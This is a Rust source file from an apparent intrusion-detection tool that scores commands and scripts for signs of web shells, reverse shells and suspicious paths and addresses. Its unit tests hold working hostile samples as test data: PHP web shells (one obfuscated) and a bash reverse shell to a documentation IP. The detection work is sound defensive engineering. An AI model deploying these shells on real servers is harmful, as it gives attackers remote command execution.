//! What a command or a script does, from its text. File names are ignored, since the attacker chooses them.

use std::collections::BTreeMap;
use std::net::IpAddr;
use std::sync::LazyLock;

use itertools::Itertools;
use regex::{Regex, RegexSet};
use stair_types::facts::survey::File;

use super::score::EvidenceScore;
use crate::data::{SCALE, parameters};

#[derive(serde::Deserialize)]
#[serde(deny_unknown_fields)]
struct Signature {
    weight: f64,
    reason: String,
    pattern: String,
}

#[derive(serde::Deserialize)]
#[serde(deny_unknown_fields)]
struct Patterns {
    request_input: String,
    input_assignment: String,
    variable_execution: String,
    dynamic_execution: String,
    password: String,
    connection: String,
}

parameters!("signatures", {
    temporary_directories: Vec<String>,
    fragments: BTreeMap<String, String>,
    patterns: Patterns,
    content: Vec<Signature>,
});

/// Replaces each `{{name}}` in `pattern` with the fragment of that name.
fn expand_fragments(pattern: &str) -> String {
    let expand =
        |pattern: String, (name, fragment): (&String, &String)| pattern.replace(&["{{", name, "}}"].concat(), fragment);
    PARAMETERS.fragments.iter().fold(pattern.to_owned(), expand)
}

pub fn compile_pattern(pattern: &str) -> Regex {
    Regex::new(&expand_fragments(pattern))
        .unwrap_or_else(|error| panic!("invalid pattern in the analysis data: {error}"))
}

fn score_signature(signature: &Signature) -> EvidenceScore {
    let mut score = EvidenceScore::default();
    score.add(signature.weight, &signature.reason);
    score
}

/// The score of the first signature that `text` matches.
pub fn score_command(text: &str) -> EvidenceScore {
    static CONTENT: LazyLock<RegexSet> = LazyLock::new(|| {
        let patterns =
            PARAMETERS.content.iter().map(|signature| format!("(?i){}", expand_fragments(&signature.pattern)));
        RegexSet::new(patterns).unwrap_or_else(|error| panic!("invalid pattern in signatures.content: {error}"))
    });
    CONTENT.matches(text).iter().next().map(|index| score_signature(&PARAMETERS.content[index])).unwrap_or_default()
}

/// As [`score_command`], for a whole script, where input can reach a command through a variable.
pub fn score_script(text: &str) -> EvidenceScore {
    static ASSIGNED: LazyLock<Regex> = LazyLock::new(|| compile_pattern(&PARAMETERS.patterns.input_assignment));
    static RUN: LazyLock<Regex> = LazyLock::new(|| compile_pattern(&PARAMETERS.patterns.variable_execution));
    let mut score = score_command(text);
    if score.weight < SCALE.strong && reads_request_input(text) {
        let inputs = ASSIGNED.captures_iter(text).map(|found| found[1].to_owned()).collect_vec();
        if RUN.captures_iter(text).any(|found| inputs.iter().any(|input| *input == found[1])) {
            score = score_signature(&PARAMETERS.content[0]);
        }
    }
    score
}

/// Reads a request and runs code in some way, with no sign of the care that a legitimate page takes.
pub fn may_run_requests(text: &str) -> bool {
    static DYNAMIC: LazyLock<Regex> = LazyLock::new(|| compile_pattern(&PARAMETERS.patterns.dynamic_execution));
    reads_request_input(text) && DYNAMIC.is_match(text) && !text.contains("escapeshell")
}

fn reads_request_input(text: &str) -> bool {
    static READS: LazyLock<Regex> = LazyLock::new(|| compile_pattern(&PARAMETERS.patterns.request_input));
    READS.is_match(text)
}

pub fn contains_password(text: &str) -> bool {
    static PASSWORD: LazyLock<Regex> = LazyLock::new(|| compile_pattern(&PARAMETERS.patterns.password));
    PASSWORD.is_match(text)
}

/// Redis writes its own header into any file that it is told to save to.
pub fn is_redis_dump(file: &File) -> bool {
    file.text.as_deref().is_some_and(|text| text.starts_with("REDIS0"))
}

pub fn is_temporary(path: &str) -> bool {
    PARAMETERS.temporary_directories.iter().any(|directory| path.starts_with(directory))
}

/// Why a program at this path is suspicious, if it is.
pub fn classify_suspicious_path(path: &str) -> Option<&'static str> {
    let hidden = || path.split('/').any(|part| part.starts_with('.'));
    is_temporary(path).then_some("a temporary directory").or_else(|| hidden().then_some("a hidden place"))
}

/// The absolute paths that a command names. `directory` resolves relative ones.
pub fn extract_paths(text: &str, home: Option<&str>, directory: Option<&str>) -> Vec<String> {
    let words = text.split(|c: char| c.is_whitespace() || "\"'`;|&<>()=,".contains(c));
    let resolved = words.filter(|word| !word.is_empty()).filter_map(|word| {
        let in_home = ["~/", "$HOME/", "${HOME}/", "%h/"].iter().find_map(|prefix| word.strip_prefix(prefix));
        match in_home {
            _ if word.starts_with('/') => Some(word.to_owned()),
            Some(rest) => Some(format!("{}/{rest}", home?.trim_end_matches('/'))),
            None => Some(format!("{}/{}", directory?.trim_end_matches('/'), word.trim_start_matches("./"))),
        }
    });
    resolved.unique().collect()
}

/// The addresses that the text connects to. One that is merely mentioned, as in a firewall rule, does not count.
pub fn extract_called_addresses(text: &str) -> Vec<IpAddr> {
    static CALL: LazyLock<Regex> = LazyLock::new(|| compile_pattern(&PARAMETERS.patterns.connection));
    let addresses = CALL.captures_iter(text).filter_map(|found| found[1].parse::<IpAddr>().ok());
    addresses.filter(|address| is_remote(*address)).unique().collect()
}

/// Not this machine, and not the link-local addresses on which clouds offer their own services.
pub fn is_remote(address: IpAddr) -> bool {
    let link_local = match address {
        IpAddr::V4(address) => address.is_link_local() || address.is_broadcast(),
        IpAddr::V6(address) => address.is_unicast_link_local(),
    };
    !(link_local || address.is_loopback() || address.is_unspecified() || address.is_multicast())
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn a_web_shell_is_distinguished_from_a_vulnerable_page() {
        for shell in [
            "<?php system($_GET['c']);",
            "<?php $c = $_POST['x']; passthru($c);",
            "<?php $f='sys'.'tem'; $f($_REQUEST[1]);",
        ] {
            assert_eq!(score_script(shell).weight, SCALE.strong, "{shell}");
        }
        for page in ["<?php system('ping -c1 ' . $_GET['host']);", "<?php echo shell_exec('uptime'); echo $_GET['q'];"]
        {
            assert_eq!(score_script(page).weight, 0.0, "{page}");
        }
    }

    #[test]
    fn a_port_check_is_not_a_reverse_shell() {
        assert_eq!(score_command("bash -i >& /dev/tcp/192.0.2.9/4444 0>&1").weight, SCALE.strong);
        assert_eq!(score_command("timeout 1 bash -c '</dev/tcp/192.0.2.9/5432'").weight, SCALE.weak);
    }

    #[test]
    fn only_addresses_that_are_called_count() {
        let text = "iptables -A INPUT -s 192.0.2.1 -j DROP\ncurl -s http://192.0.2.2:81/a\nnc -w1 192.0.2.3 53\nwget 127.0.0.1";
        assert_eq!(extract_called_addresses(text).iter().join(" "), "192.0.2.2 192.0.2.3");
    }

    #[test]
    fn paths_are_resolved_against_home_and_working_directory() {
        let found = extract_paths("sh ~/.a ./b >/dev/null", Some("/home/u"), Some("/srv"));
        assert_eq!(found, ["/srv/sh", "/home/u/.a", "/srv/b", "/dev/null"]);
    }
}
